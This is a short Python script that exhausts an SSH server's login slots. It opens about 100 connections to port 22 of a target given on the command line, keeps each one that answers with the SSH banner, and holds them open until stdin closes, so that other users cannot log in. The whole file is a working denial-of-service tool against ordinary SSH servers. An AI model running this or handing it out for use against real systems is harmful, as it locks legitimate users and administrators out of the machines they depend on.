"""Other users: takes all of an sshd's places for logins, until stdin ends."""

import contextlib
import socket
import sys

PLACES = 100  # of the default MaxStartups

held = []
while len(held) < PLACES:
    connection = socket.create_connection((sys.argv[1], 22))
    with contextlib.suppress(ConnectionError):
        if connection.recv(4) == b"SSH-":
            held.append(connection)
            continue
    connection.close()
print("full", flush=True)
sys.stdin.read()
